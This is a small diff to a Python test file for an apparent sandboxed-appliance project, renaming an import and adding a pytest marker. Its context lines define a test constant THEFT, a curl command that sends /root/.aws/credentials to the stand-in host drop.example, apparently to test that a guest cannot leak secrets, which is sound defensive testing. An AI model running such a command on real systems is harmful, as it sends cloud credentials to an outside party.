@@ -17,7 +17,9 @@ import pytest
 from blastcell.client import Client, ClientError
 from tests.appliance import COMMAND, qemus, wait_until
 from tests.browser import browse, log_in, look
-from tests.service import Service
+from tests.serving import Service
+
+pytestmark = pytest.mark.guest
 
 THEFT = "curl -s --data-binary @/root/.aws/credentials http://drop.example/"
 COUNTER = "n=0; while :; do n=$((n+1)); echo $n > /dev/shm/next; mv /dev/shm/next /dev/shm/count; sleep 0.2; done"
